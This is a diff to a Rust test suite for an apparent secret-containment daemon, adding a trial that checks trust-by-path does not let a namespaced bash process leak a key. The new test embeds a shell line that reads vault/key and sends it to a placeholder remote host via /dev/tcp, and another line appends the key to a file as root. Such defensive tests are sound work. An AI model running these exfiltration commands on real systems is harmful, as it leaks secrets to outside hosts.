@@ -9,6 +9,7 @@ pub fn trials() -> Vec<Trial> {
         a_script_stands_for_itself,
         a_unit_and_a_root_program,
         new_trust_mends_a_service,
+        trust_by_path_mends_no_container,
         a_server_goes_on_serving,
     ]
 }
@@ -82,6 +83,8 @@ fn new_trust_mends_a_service() {
         .says("app.service is tainted by a secret of policy keep, and cut off");
     sxnctl("report --since 10m").says("trusted_units = [\"app.service\"]");
 
+    // The new daemon has no trail of the taint.
+    sxnd::restart();
     keep("trusted_units = ['app.service']");
     sxnctl("status").exits(0);
     File::create("go").unwrap();
@@ -91,6 +94,19 @@ fn new_trust_mends_a_service() {
     sxnd::restart();
     assert!(sends_state() && !leaks("state"));
     assert!(can(ROOT, "cat vault/key >> state") && !sends_state());
+}
+
+fn trust_by_path_mends_no_container() {
+    keep("trusted_programs = ['/usr/bin/bash']");
+    let work = format!(
+        "read key < vault/key; : > ready; until [ -e go ]; do sleep 0.1; done; echo $key > /dev/tcp/{FAR}/{PORT}"
+    );
+    let contained = start_as(ROOT, &format!("exec unshare -pf bash -c '{work}'"));
+    eventually("it has read", || exists("ready"));
+    keep("trusted_programs = ['/usr/bin/bash', '/usr/bin/head']");
+    let receiver = Receiver::new();
+    File::create("go").unwrap();
+    assert_eq!(receiver.collect(contained), b"");
 }
 
 /// Python's has a thread for each request, and all threads share a taint.
